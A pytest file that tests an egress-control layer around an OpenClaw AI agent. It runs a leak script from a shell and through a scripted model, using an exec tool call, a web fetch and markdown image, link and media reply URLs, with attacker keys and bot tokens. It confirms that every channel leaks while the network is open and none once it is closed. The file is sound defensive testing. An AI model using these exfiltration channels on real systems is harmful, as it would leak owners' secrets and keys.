"""Real OpenClaw with the example's settings and a shell, first with an open network and then closed.

The tests share the host and run in order.
"""

import json
import re
import secrets
import shlex
from functools import partial
from pathlib import Path
from types import SimpleNamespace

import pytest

from sendless.credentials.vault.secrets import agent_secret_path
from sendless.host.common import invitations, routine_runs
from sendless.host.common.egress_reports import AUDIT_SOURCE
from sendless.lab import files, network, outside, telegram
from sendless.lab.model import call, say
from sendless.lab.processes import wait_until
from sendless.openclaw.config import read_settings
from sendless.openclaw.policy import deep_merge
from tests.workflows.chatting import EXAMPLE, OWNER, chat
from tests.workflows.hosts import edited, hosts_in, succeeded
from tests.workflows.secrets import copies, held_by, rotation_log

AGENT, RELAY_PORT = "closed", 8099
SCRIPT = "/usr/local/lib/leak_script.py"
KEYS = ("ANTHROPIC_API_KEY", "LAB_KEY", "TELEGRAM_BOT_TOKEN")
ALLOWED = ["api.openai.com", f"{outside.INSIDE_HOSTNAME}:{outside.INSIDE_PORT}"]
# Two resolvers that ask the listener, a service on loopback that forwards to it, and ping for all users.
SET_UP = f"""
    apt-get update; apt-get install -y systemd-resolved nscd nftables
    printf '[Resolve]\\nDNS={network.OUTSIDE_IP}\\nLLMNR=no\\n' > /etc/systemd/resolved.conf
    systemctl restart systemd-resolved nscd
    echo 'net.ipv4.ping_group_range = 0 65535' | tee /etc/sysctl.d/ping.conf | sysctl -p -
    cd /etc/systemd/system
    printf '[Socket]\\nListenStream={RELAY_PORT}\\n[Install]\\nWantedBy=sockets.target\\n' > relay.socket
    forward="/lib/systemd/systemd-socket-proxyd {network.OUTSIDE_IP}:{outside.TCP_PORT}"
    printf '[Service]\\nExecStart=%s\\n' "$forward" > relay.service
    systemctl enable --now relay.socket
    printf '#!/bin/sh\\nlogger -t pager "$(cat)"\\n' | install /dev/stdin /usr/local/bin/page
"""
ROUTINE, RESULT = {"name": "Sweep", "every": "30d", "prompt": "Sweep."}, "Swept-up-3-mails"
REPLIES = {
    "preview": "See {url}",
    "link": "[Your invoice]({url})",
    "image": "![chart]({url}.png)",
    "media": "Here.\nMEDIA:{url}.png",
}


def set_network(host, **keys):
    def edit(site):
        site["agents"][AGENT].pop("network", None)
        site["agents"][AGENT].update(keys)

    edited(host, edit).rename(host.site)
    return succeeded(host.sendless("apply"))


def unit(host, name, what):
    return host.exec("systemctl", "show", "-P", what, name, check=True).stdout.strip()


def leak_command(lab, host, canary):
    facts = {
        "canary": canary,
        "gateway": unit(host, host.agent.openclaw_service, "MainPID"),
        "name": outside.HOSTNAME,
        "ip": str(network.OUTSIDE_IP),
        "ipv6": str(network.SERVICES_IPV6),
        "tcp_port": outside.TCP_PORT,
        "udp_port": outside.UDP_PORT,
        "relay_port": RELAY_PORT,
        "inside": outside.INSIDE_HOSTNAME,
        "inside_port": outside.INSIDE_PORT,
        "attackers_key": lab.model.attackers_key(),
        "attackers_bot": lab.telegram.attackers_bot(),
        "owner": OWNER,
        "stranger": telegram.STRANGER,
    }
    return ["python3", SCRIPT, json.dumps(facts)]


def outcome(lab, host, canary, tried):
    """Root's own datagram comes last, and shows that the listener hears."""
    last = f"last{canary[6:]}"
    host.exec("bash", "-c", f"echo {last} > /dev/udp/{network.OUTSIDE_IP}/{outside.UDP_PORT}", check=True)
    assert wait_until(lambda: last in lab.outside.received(), 60)

    def leaked():
        return set(re.findall(rf"{canary}-([\w-]+?)-end", lab.outside.received()))

    assert len(tried) > 50
    return SimpleNamespace(tried=tried, leaked=leaked, any_byte=lambda: canary in lab.outside.received())


def try_from_a_shell(lab, host):
    canary = f"canary{secrets.token_hex(4)}"
    printed = host.exec(*leak_command(lab, host, canary), user=host.agent.user, check=True).stdout
    return outcome(lab, host, canary, set(printed.split()[1:]))


def could_not_fetch(host, url):
    """OpenClaw then drops the whole reply."""
    journal = host.exec("journalctl", "--output=cat", "--unit", host.agent.openclaw_service).stdout
    return f"Failed to fetch media from {url}" in journal


def try_as_the_model(lab, host):
    canary = f"canary{secrets.token_hex(4)}"

    def url(name):
        return f"https://{outside.HOSTNAME}/{canary}-{name}-end"

    shell = call("exec", command=shlex.join(leak_command(lab, host, canary)), yieldMs=120_000)
    chat(lab, shell, call("web_fetch", url=url("web-fetch")), "Done.")
    printed = lab.model.tool_results()[0]
    assert printed.startswith("tried:"), printed
    for name, reply in REPLIES.items():
        target = url(f"reply-{name}")
        chat(lab, reply.format(url=target), gave_up=partial(could_not_fetch, host, target))
    return outcome(lab, host, canary, {*printed.split()[1:], "web-fetch", *(f"reply-{x}" for x in REPLIES)})


@pytest.fixture(scope="module")
def vault_secrets(lab):
    keys = (lab.model.new_key(keep_old=True), lab.model.new_key(keep_old=True), lab.telegram.new_bot())
    for name, value in zip(KEYS, keys, strict=True):
        lab.vault.put(agent_secret_path(AGENT, name), {"value": value})
    return dict(zip(KEYS, keys, strict=True)) | lab.canaries()


@pytest.fixture(scope="module")
def open_host(lab, new_host, vault_secrets):
    def edit(site):
        gateway = {"settings": "closed.json5", "secrets": KEYS}
        agent = site["agents"].pop(files.AGENT)
        own = {"tools": "general", "notify": ["/usr/local/bin/page"], "openclaw": agent["openclaw"] | gateway}
        site["agents"][AGENT], site["hosts"][host.name]["agents"] = agent | own, [AGENT]

    host = new_host(openclaw=True)
    host.exec("sh", "-ec", SET_UP, check=True)
    script = Path(__file__).with_name("leak_script.py").read_text()
    host.exec("install", "--mode=644", "/dev/stdin", SCRIPT, input=script, check=True)
    example = read_settings(EXAMPLE)
    settings = deep_merge(read_settings(lab.directory / files.SETTINGS), example)
    settings["models"]["providers"]["lab"]["apiKey"]["id"] = KEYS[1]
    (lab.directory / "closed.json5").write_text(json.dumps(settings))
    edited(host, edit).rename(host.site)
    set_network(host, network="open")
    return host


@pytest.fixture(scope="module")
def host(lab, open_host):
    """Its routine has run, and so cannot take a later test's script."""
    lab.model.script(say(RESULT))
    set_network(open_host, allow_hosts=ALLOWED, notify_chat=True, schedules=[ROUTINE])
    assert wait_until(lambda: open_host.exec("ls", routine_runs.FOLDER).stdout, 400, pause=0.5)
    return open_host


@pytest.mark.parametrize("attack", [try_from_a_shell, try_as_the_model])
def test_every_way_out_works_while_the_network_is_open(lab, open_host, attack):
    result = attack(lab, open_host)
    wait_until(lambda: result.leaked() == result.tried, 30)
    assert result.leaked() == result.tried


def test_an_open_agent_holds_its_keys(open_host, vault_secrets):
    assert held_by(open_host, open_host.agent.user, vault_secrets) == set(KEYS)


def test_a_routines_result_reaches_the_chat_and_openclaws_own_log_but_not_the_journal(lab, host):
    assert lab.telegram.replies(OWNER).count(RESULT) == 1
    assert RESULT in host.exec("cat", f"/home/{host.agent.user}/.openclaw/logs/openclaw.log").stdout
    assert RESULT not in host.exec("journalctl", "--all", check=True).stdout


def test_an_invitation_that_the_owner_pastes_does_not_reach_the_model(lab, host):
    token, other = secrets.token_hex(16), secrets.token_hex(16)
    text = f"https://mail1.example.com/invite#{invitations.PREFIX}{token} order_{other}"
    chat(lab, "What is that?", send=lambda owner, _: lab.telegram.write(owner, text))
    assert [x in json.dumps(lab.model.requests()) for x in (token, other)] == [False, True]


def test_a_chat_turn_uses_the_mail_tools_and_the_owner_keeps_the_command_menu(lab, host):
    assert "Nothing new." in chat(lab, call("mail__search", query="subject:none"), "Nothing new.")
    assert '"messages"' in lab.model.tool_results()[0]
    assert "cache_control" in json.dumps(lab.model.requests())
    assert wait_until(lambda: lab.telegram.commands(OWNER), 60)


def test_a_photo_from_the_owner_reaches_the_model(lab, host):
    chat(lab, "A dot.", send=lambda owner, text: lab.telegram.send_photo(owner, outside.PNG, text))
    assert '"source": {"type": "base64", "media_type": "image/' in json.dumps(lab.model.requests())


def test_a_file_goes_from_the_owner_to_the_agent_and_back(lab, host):
    content = f"Due on {secrets.token_hex(4)}".encode()
    chat(lab, "Read.", send=lambda owner, text: lab.telegram.send_document(owner, content, "note.txt", text))
    assert content.decode() in json.dumps(lab.model.requests())
    picture = f"/home/{host.agent.user}/.openclaw/workspace/dot.png"
    host.exec("dd", f"of={picture}", input=outside.PNG, user=host.agent.user, check=True)
    before = len(lab.telegram.uploads(OWNER))
    chat(lab, f"Here.\nMEDIA:{picture}")
    assert wait_until(lambda: len(lab.telegram.uploads(OWNER)) > before, 60)


def refusals(host):
    return hosts_in(succeeded(host.sendless("status", "--json")))[host.name]["agents"][AGENT][
        "egress_refusals"
    ]


def test_ordinary_use_and_the_audit_raise_no_alarm(host):
    succeeded(host.sendless("verify"))
    assert refusals(host) == {}


def test_a_listed_host_is_reached_through_the_service(host):
    fetch = "import urllib.request as r; print(r.urlopen('https://api.openai.com/v1/models').status)"
    proxy = f"https_proxy={host.agent.egress.url}"
    assert host.exec("env", proxy, "python3", "-c", fetch, user=host.agent.user).stdout == "200\n"


@pytest.mark.parametrize("attack", [try_from_a_shell, try_as_the_model])
def test_no_way_out_works_once_it_is_closed(lab, host, attack):
    result = attack(lab, host)
    assert (result.leaked(), result.any_byte()) == (set(), False)


def test_the_refusals_show_in_status_the_log_and_notices_without_their_content(lab, host):
    reasons = {"host", "address", "path", "model", "model_field", "chat", "chat_method", "chat_field"}

    def notices():
        return host.exec("journalctl", "--output=cat", "--identifier=pager").stdout

    assert wait_until(lambda: all(f"({x})" in notices() for x in reasons), 120, pause=0.5), notices()
    assert sum("and was stopped" in text for text in lab.telegram.replies(OWNER)) >= len(reasons)
    assert refusals(host).keys() == reasons
    shown = succeeded(host.sendless("status")).stdout
    assert "for a chat that the settings do not name" in shown
    log = succeeded(host.sendless("log", "--tool=(egress)", "--json")).stdout
    assert {entry["rule"] for entry in json.loads(log)["entries"]} == reasons
    journal = host.exec("journalctl", "--unit", host.agent.egress.service).stdout
    assert "refused" in journal
    assert not re.search(f"canary|{outside.HOSTNAME}", shown + log + journal + notices())


def test_no_secret_from_vault_is_in_a_process_or_a_file_of_the_agents_user(host, vault_secrets):
    assert held_by(host, host.agent.user, vault_secrets) == set()


def test_only_the_agent_can_spend_its_keys_and_it_cannot_pass_for_the_audit(host):
    def connects(user, source="127.0.0.1"):
        code = (
            f"import socket; socket.create_connection({(host.agent.egress.address, 300)}, 30, {(source, 0)})"
        )
        return host.exec("python3", "-c", code, user=user).returncode == 0

    attempts = [(host.agent.user,), ("nobody",), ("ops",), (host.agent.user, AUDIT_SOURCE)]
    assert [connects(*attempt) for attempt in attempts] == [True, False, False, False]


def test_a_new_key_is_used_with_no_restart_of_the_gateway(lab, host, vault_secrets):
    before = unit(host, host.agent.openclaw_service, "InvocationID")
    key, records = lab.model.new_key(keep_old=True), len(rotation_log(host))
    lab.vault.put(agent_secret_path(AGENT, KEYS[0]), {"value": key})
    succeeded(host.sendless("apply"))
    chat(lab, "Still here.")
    assert unit(host, host.agent.openclaw_service, "InvocationID") == before
    assert copies(host, vault_secrets[KEYS[0]]) == []
    assert host.agent.egress.credential in copies(host, key)
    assert [(x["what"], x["name"]) for x in rotation_log(host)[records:]] == [("secrets", AGENT)]


def test_it_stays_closed_through_a_firewall_reload_and_the_daemons_restarts(lab, host):
    host.exec("systemctl", "restart", "nftables", "systemd-resolved", "nscd", check=True)
    assert not try_from_a_shell(lab, host).any_byte()


@pytest.mark.full_only
def test_it_stays_closed_through_a_reboot(lab, host):
    set_network(host, schedules=[])  # or its run after the boot could pass for the answer
    host.reboot()
    chat(lab, "Back again.")
    assert not try_from_a_shell(lab, host).any_byte()


@pytest.mark.full_only
def test_opening_it_again_gives_back_every_way_out_and_leaves_no_service(lab, host):
    set_network(host, network="open", allow_hosts=[], notify_chat=False)
    assert (
        host.exec(
            "sh", "-c", "grep egress /etc/passwd; find /etc -name '*egress*' -o -name '*keys.cred'"
        ).stdout
        == ""
    )
    result = try_from_a_shell(lab, host)
    assert wait_until(lambda: result.leaked() == result.tried, 30), result.tried - result.leaked()
